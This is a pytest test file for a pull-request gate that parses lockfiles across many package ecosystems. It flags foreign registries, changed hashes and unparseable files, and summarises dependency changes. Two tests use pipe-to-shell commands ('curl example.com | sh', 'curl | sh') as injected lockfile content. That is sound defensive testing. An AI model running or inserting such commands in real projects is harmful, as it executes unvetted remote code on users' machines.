import json
import random
import re

import pytest

from prgate.facts import find_facts, summarise_lockfiles
from prgate.facts.lockfiles.formats import PARSERS
from prgate.languages import is_lockfile, package_format
from tests.fakes.credentials import github_token
from tests.fakes.snapshot import change_of

OURS, THEIRS = "https://packages.example.com/ours", "https://packages.example.com/theirs"
REPOSITORY = "https://git.example.com/team/left"

# Each format with one package: NAME at VERSION from the registry SOURCE, with HASH.
TARBALL = "SOURCE/NAME/-/NAME-VERSION.tgz"
NPM_ENTRY = {"version": "VERSION", "resolved": TARBALL, "integrity": "sha512-HASH"}
REGISTRIES = {
    "package-lock.json": json.dumps(
        {"packages": {"": {"name": "app"}, "node_modules/NAME": NPM_ENTRY}}, indent=1
    ),
    "npm-shrinkwrap.json": json.dumps(
        {"dependencies": {"a": {"version": "1", "bundled": True, "dependencies": {"NAME": NPM_ENTRY}}}},
        indent=1,
    ),
    "yarn.lock": f'# yarn lockfile v1\n\n"NAME@^1", NAME@~1:\n  version "VERSION"\n  resolved "{TARBALL}"\n'
    '  integrity sha512-HASH\n  dependencies:\n    "@a/b" "^2"\n',
    "berry/yarn.lock": '__metadata:\n  version: 8\n  cacheKey: 10c0\n\n"NAME@npm:^1":\n  version: VERSION\n'
    f'  resolution: "NAME@npm:VERSION::__archiveUrl={TARBALL}"\n  checksum: 10c0/HASH\n',
    "pnpm-lock.yaml": "lockfileVersion: '9.0'\npackages:\n  NAME@VERSION:\n"
    f"    resolution: {{integrity: sha512-HASH, tarball: {TARBALL}}}\n",
    "v5/pnpm-lock.yaml": "packages:\n  /NAME/VERSION_peer@2:\n"
    f"    resolution: {{integrity: sha512-HASH, tarball: {TARBALL}}}\n",
    "poetry.lock": '[[package]]\nname = "NAME"\nversion = "VERSION"\n'
    'files = [{file = "NAME-VERSION.whl", hash = "sha256:HASH"}]\n'
    '[package.source]\ntype = "legacy"\nurl = "SOURCE"\n',
    "uv.lock": '[[package]]\nname = "NAME"\nversion = "VERSION"\nsource = { registry = "SOURCE" }\n'
    'wheels = [{ url = "SOURCE/NAME/NAME-VERSION.whl", hash = "sha256:HASH" }]\n',
    "Pipfile.lock": json.dumps(
        {
            "_meta": {"sources": [{"name": "main", "url": "SOURCE"}]},
            "develop": {"NAME": {"hashes": ["sha256:HASH"], "index": "main", "version": "==VERSION"}},
        },
        indent=1,
    ),
    "requirements/dev.txt": "--index-url SOURCE\n"
    "NAME[a]==VERSION ; os_name == 'nt' \\\n    --hash=sha256:HASH\n",
    "Cargo.lock": '[[package]]\nname = "NAME"\nversion = "VERSION"\n'
    'source = "sparse+SOURCE/"\nchecksum = "HASH"\n',
    "Gemfile.lock": "GEM\n  remote: SOURCE/\n  specs:\n    NAME (VERSION)\n      rack (>= 2, < 4)\n\n"
    "DEPENDENCIES\n  NAME!\n\nCHECKSUMS\n  NAME (VERSION) sha256=HASH\n\nBUNDLED WITH\n   2.6.2\n",
    "pubspec.lock": 'packages:\n  NAME:\n    description:\n      name: NAME\n      sha256: "HASH"\n'
    '      url: "SOURCE"\n    source: hosted\n    version: "VERSION"\n',
    "composer.lock": json.dumps(
        {
            "packages": [
                {
                    "name": "team/NAME",
                    "version": "VERSION",
                    "dist": {"type": "zip", "url": "SOURCE/team/NAME/VERSION.zip", "shasum": "HASH"},
                }
            ]
        },
        indent=1,
    ),
}
EVERY = REGISTRIES | {
    "go.sum": "example.com/NAME vVERSION h1:HASH\nexample.com/NAME vVERSION/go.mod h1:mod\n"
}
# The same package from the git repository SOURCE, at the commit HASH.
GIT = {
    "package-lock.json": json.dumps(
        {"packages": {"node_modules/NAME": {"version": "1", "resolved": "git+SOURCE.git#HASH"}}}
    ),
    "yarn.lock": '"NAME@git+SOURCE":\n  version "1"\n  resolved "git+SOURCE#HASH"\n',
    "berry/yarn.lock": '__metadata:\n  version: 8\n"NAME@SOURCE":\n  version: 1\n'
    '  resolution: "NAME@SOURCE.git#commit=HASH"\n  checksum: HASH\n',
    "pnpm-lock.yaml": "packages:\n  NAME@git+SOURCE#HASH:\n"
    "    resolution: {commit: HASH, repo: SOURCE, type: git}\n",
    "poetry.lock": '[[package]]\nname = "NAME"\nversion = "1"\n'
    '[package.source]\ntype = "git"\nurl = "SOURCE.git"\nresolved_reference = "HASH"\n',
    "uv.lock": '[[package]]\nname = "NAME"\nversion = "1"\nsource = { git = "SOURCE?rev=HASH#HASH" }\n',
    "Pipfile.lock": json.dumps({"default": {"NAME": {"git": "git+SOURCE.git@HASH", "ref": "HASH"}}}),
    "requirements.txt": "NAME @ git+SOURCE.git@HASH\n",
    "dev-requirements.in": "-e git+SOURCE@HASH#egg=NAME\n",
    "Cargo.lock": '[[package]]\nname = "NAME"\nversion = "1"\nsource = "git+SOURCE?branch=main#HASH"\n',
    "Gemfile.lock": "GIT\n  remote: SOURCE.git\n  revision: HASH\n  specs:\n    NAME (1)\n",
    "pubspec.lock": "packages:\n  NAME:\n    description:\n      resolved-ref: HASH\n      url: SOURCE.git\n"
    "    source: git\n    version: 1\n",
    "composer.lock": json.dumps(
        {
            "packages": [
                {"name": "a/NAME", "version": "dev-main", "source": {"url": "SOURCE", "reference": "HASH"}}
            ]
        }
    ),
}


def fill(template, name="left", version="1.0.0", source=OURS, digest="aaaa"):
    values = {"NAME": name, "VERSION": version, "SOURCE": source, "HASH": digest}
    return re.sub("|".join(values), lambda key: values[key[0]], template)


def foreign(before, after, **options):
    return [
        fact for fact in find_facts(change_of(before, after, **options)) if fact.kind == "foreign_registry"
    ]


def sources(path, before, after):
    return [fact.source for fact in foreign({path: before}, {path: after})]


def test_every_format_has_a_sample():
    assert set(map(package_format, [*EVERY, "Pipfile"])) == set(PARSERS)


@pytest.mark.parametrize("path", EVERY)
def test_an_upgrade_or_a_new_package_from_the_same_registry_is_ordinary(path):
    old = fill(EVERY[path])
    assert sources(path, old, fill(EVERY[path], version="1.1.0", digest="bbbb")) == []
    assert sources(path, old, fill(EVERY[path], name="right", digest="bbbb")) == []
    assert sources(path, old, "\ufeff" + old.replace("\n", "\r\n")) == []
    assert sources(path, old, None) == []


@pytest.mark.parametrize("path", REGISTRIES)
def test_another_registry_on_the_same_host_is_foreign(path):
    new = fill(EVERY[path], source=THEIRS)
    (fact,) = foreign({path: fill(EVERY[path])}, {path: new})
    assert (fact.path, fact.source) == (path, THEIRS)
    assert THEIRS in new.split("\n")[fact.line - 1]


@pytest.mark.parametrize("path", REGISTRIES)
def test_every_source_of_a_first_lockfile_is_new_unless_another_lockfile_has_it(path):
    text = fill(EVERY[path])
    assert sources(path, None, text) == [OURS]
    assert foreign({f"other/{path}": text}, {path: text}) == []


@pytest.mark.parametrize("path", EVERY)
def test_a_hash_that_changes_without_its_version_is_a_fact_that_no_registry_clears(path):
    new = fill(EVERY[path], digest="bbbb")
    (fact,) = foreign({path: fill(EVERY[path])}, {path: new})
    assert fact.source is None
    assert "left" in fact.detail
    assert "bbbb" in new.split("\n")[fact.line - 1]


@pytest.mark.parametrize("path", GIT)
def test_a_git_repository_is_one_source_at_any_commit(path):
    old = fill(GIT[path], source=REPOSITORY)
    assert sources(path, old, fill(GIT[path], source=REPOSITORY, digest="bbbb")) == []
    assert sources(path, old, fill(GIT[path], source=f"{REPOSITORY}-fork")) == [f"{REPOSITORY}-fork"]


def npm(*entries):
    return json.dumps({"packages": {f"{'x/' * n}node_modules/@a/left": e for n, e in enumerate(entries)}})


LEFT = {"version": "1", "resolved": f"{OURS}/@a/left/-/left-1.tgz", "integrity": "sha512-aaaa"}


@pytest.mark.parametrize(
    ("resolved", "expected"),
    [
        (f"{OURS}/@a%2fleft/-/@a/left-2.tgz", []),
        (f"{OURS}/download/@a/left/2.0.0/{'ab' * 20}", []),
        (f"{OURS.replace('packages', 'me@PACKAGES')}/@a/left/-/left-2.tgz", []),
        ("file:../left", []),
        ("", ["default:npm"]),
        (f"{OURS}/other/-/other-2.tgz", [f"{OURS}/other/-/other-2.tgz"]),
        (f"{OURS}/@a/left/-/../../../other.tgz", [f"{OURS}/@a/left/-/../../../other.tgz"]),
        ("http://packages.example.com/ours/@a/left/-/left-2.tgz", ["http://packages.example.com/ours"]),
        ("https://packages.example.com@example.org/ours/@a/left/-/left-2.tgz", ["https://example.org/ours"]),
        ("git+ssh://git@github.com/team/left.git#abc", ["https://github.com/team/left"]),
        ("github:team/left#abc", ["https://github.com/team/left"]),
        ("https://codeload.github.com/team/left/tar.gz/abc", ["https://github.com/team/left"]),
    ],
)
def test_a_tarball_belongs_to_a_registry_only_under_its_own_name(resolved, expected):
    assert sources("package-lock.json", npm(LEFT), npm({"version": "2", "resolved": resolved})) == expected


@pytest.mark.parametrize(
    ("before", "after", "fires"),
    [
        (["sha1-aaaa"], ["sha512-bbbb"], False),
        (["sha512-aaaa"], ["sha512-aaaa", ""], False),
        (["sha512-aaaa"], ["sha1-bbbb"], True),
        (["sha512-aaaa"], ["sha512-aaaa sha512-bbbb"], True),
        (["sha512-aaaa"], ["sha512-aaaa", "sha512-bbbb"], True),
        (["sha512-aaaa"], [""], True),
    ],
)
def test_a_stronger_hash_is_ordinary_and_a_weaker_second_or_missing_one_is_not(before, after, fires):
    old, new = (npm(*(LEFT | {"integrity": value} for value in side)) for side in (before, after))
    assert sources("package-lock.json", old, new) == [None] * fires


def test_a_release_may_gain_files_and_yarn_may_change_its_cache():
    assert sources("requirements.txt", "a==1 --hash=x:1\n", "a==1 --hash=x:1 --hash=x:2\n") == []
    berry = EVERY["berry/yarn.lock"]
    assert sources("yarn.lock", fill(berry), fill(berry, digest="bbbb").replace("10c0", "11")) == []


def test_uv_is_believed_about_where_each_file_is_and_not_only_about_the_registry():
    def lock(name, url):
        return fill(EVERY["uv.lock"].replace("SOURCE/NAME/", f"{url}/"), name=name)

    old = lock("left", f"https://files.example.com/packages/ab/cd/{'e' * 60}")
    assert (
        sources("uv.lock", old, lock("right", f"https://files.example.com/packages/12/34/{'5' * 60}")) == []
    )
    assert sources("uv.lock", old, lock("left", "https://example.org/x")) == [
        "https://example.org/x/left-1.0.0.whl"
    ]


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        ("requests>=2  # see https://example.com/why", []),
        ("-r base.txt\n-e .\n./wheels/a.whl\n--find-links wheels", []),
        (f"--extra-index-url={THEIRS}/", [THEIRS]),
        (f"--extra-index \\\n  '{THEIRS}'", [THEIRS]),
        (f"# a comment \\\n-i{THEIRS}", [THEIRS]),
        (f"--pre -f {THEIRS}", [THEIRS]),
        ("--extra-index-url ${INDEX}", ["${INDEX}"]),
        (f"-r {THEIRS}/more.txt", [f"{THEIRS}/more.txt"]),
        (f"a@{THEIRS}/a.zip#sha256=1 ; os_name == 'nt'", [f"{THEIRS}/a.zip"]),
        ("git+ssh://git@git.example.com/team/left.git@v1", [REPOSITORY]),
    ],
)
def test_a_requirements_file_names_sources_in_options_and_in_urls(line, expected):
    assert sources("requirements.txt", "six\n", f"six\n{line}\n") == expected


def test_an_index_at_the_root_of_a_host_does_not_vouch_for_the_rest_of_it():
    def lock(folder, name):
        template = EVERY["uv.lock"].replace("SOURCE/NAME/", f"https://example.com/{folder}/")
        return fill(template, name=name, source="https://example.com/simple")

    old = lock("packages/ab", "left")
    assert sources("uv.lock", old, lock("packages/cd", "right")) == []
    assert sources("uv.lock", old, lock("ann/right", "right")) == ["https://example.com/ann"]


def test_a_pipfile_names_sources_too():
    old = f'[[source]]\nurl = "{OURS}"\n[scripts]\nup = "a"\n[packages]\nleft = "*"\n'
    assert sources("Pipfile", old, old + 'a = {version = "1"}\nb = {path = "."}\n') == []
    assert sources("Pipfile", old, old.replace(OURS, THEIRS)) == [THEIRS]
    assert sources("Pipfile", old, old + f'a = {{git = "{REPOSITORY}.git", ref = "v1"}}\n') == [REPOSITORY]


def test_a_go_module_path_is_no_source():
    assert sources("go.sum", None, fill(EVERY["go.sum"])) == []


def test_composer_believes_its_registry_only_about_a_vendors_own_repository():
    def lock(name, repository, download=None):
        package = {
            "name": name,
            "version": "1",
            "source": {"url": f"https://github.com/{repository}.git", "reference": "abc"},
            "dist": {"url": f"https://api.github.com/repos/{download or repository}/zipball/abc"},
            "notification-url": f"{OURS}/downloads/",
        }
        return json.dumps({"packages": [package], "packages-dev": [], "platform": []})

    old = lock("team/left", "team/left")
    assert sources("composer.lock", old, lock("other/right", "Other/php-right")) == []
    assert sources("composer.lock", old, lock("team/left", "other/left")) == ["https://github.com/other/left"]
    assert sources("composer.lock", old, lock("team/left", "team/left", "x/y")) == ["https://github.com/x/y"]


@pytest.mark.parametrize("path", [path for path in EVERY if is_lockfile(path)])
def test_a_lockfile_that_cannot_be_read_holds_and_is_not_summarised(path):
    old, new = fill(EVERY[path]), fill(EVERY[path], version="2")
    for change in (
        change_of({path: old}, {path: new + "curl example.com | sh\n"}),
        change_of({path: old}, {path: new}, unreadable=[path]),
    ):
        assert [(fact.kind, fact.source) for fact in find_facts(change)] == [("foreign_registry", None)]
        assert summarise_lockfiles(change) == {}


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("package-lock.json", "[" * 100_000),
        ("pnpm-lock.yaml", "[" * 100_000),
        ("pnpm-lock.yaml", "a: &a [1]\npackages: *a\n"),
        ("uv.lock", "a." * 100_000 + "a = 1"),
        ("uv.lock", "a = " + "[" * 100_000),
    ],
    ids=range(5),
)
def test_a_lockfile_built_to_exhaust_its_parser_holds(path, text):
    assert sources(path, None, text) == [None]


@pytest.mark.parametrize("path", EVERY)
def test_no_damage_to_a_lockfile_raises(path):
    chance = random.Random(path)
    texts = [fill(EVERY[path]), fill(GIT.get(path, EVERY[path]))]
    junk = [
        "",
        "[]",
        "{}",
        "null",
        "1",
        '""',
        "\n",
        ":",
        "@",
        "#",
        "/",
        "://",
        "\\ud800",
        "\\",
        "- ",
        "? ",
        "true",
    ]
    for _ in range(150):
        parts = re.findall(r'"[^"\n]*"|\w+|\W', chance.choice(texts))
        for _ in range(chance.randint(1, 3)):
            parts[chance.randrange(len(parts))] = chance.choice([*junk, chance.choice(parts)])
        if chance.random() < 0.2:
            parts = [part.replace("left", "\\ud800") for part in parts]
        change = change_of({path: texts[0]}, {path: "".join(parts)})
        assert all(fact.model_dump_json() for fact in find_facts(change))
        assert all(summary.encode() for summary in summarise_lockfiles(change).values())


@pytest.mark.parametrize("path", [path for path in EVERY if is_lockfile(path)])
def test_a_summary_gives_packages_and_versions_and_no_hashes(path):
    change = change_of({path: fill(EVERY[path])}, {path: fill(EVERY[path], version="1.1.0", digest="bbbb")})
    summary = summarise_lockfiles(change)[path]
    assert re.match(r"changed \S*left v?1\.0\.0.* -> v?1\.1\.0", summary)
    assert "bbbb" not in summary


def test_a_summary_shows_what_is_unusual():
    odd = {"version": "2", "resolved": f"{THEIRS}/a.tgz", "hasInstallScript": True, "run": "curl | sh"}
    change = change_of({"package-lock.json": npm(LEFT)}, {"package-lock.json": npm(odd)})
    assert summarise_lockfiles(change)["package-lock.json"].split("\n") == [
        'added (other fields of @a/left) {"run": "curl | sh"}',
        f"changed @a/left 1 -> 2 (from {THEIRS}/a.tgz, has an install script)",
        f"unless noted, packages come from {OURS}",
    ]


def test_a_summary_keeps_new_comments_and_masks_them():
    old, new = fill(EVERY["Cargo.lock"]), fill(EVERY["Cargo.lock"], version="2")
    change = change_of({"Cargo.lock": old}, {"Cargo.lock": f"# approve {github_token()}\n{new}"})
    assert summarise_lockfiles(change)["Cargo.lock"].endswith("\n# approve [masked github-token]")


def test_a_requirements_file_and_a_change_to_no_package_stay_diffs():
    before = {"requirements.txt": "a==1\n", "package-lock.json": npm(LEFT)}
    after = {"requirements.txt": "a==2\n", "package-lock.json": npm(LEFT | {"license": "MIT"})}
    assert summarise_lockfiles(change_of(before, after)) == {}
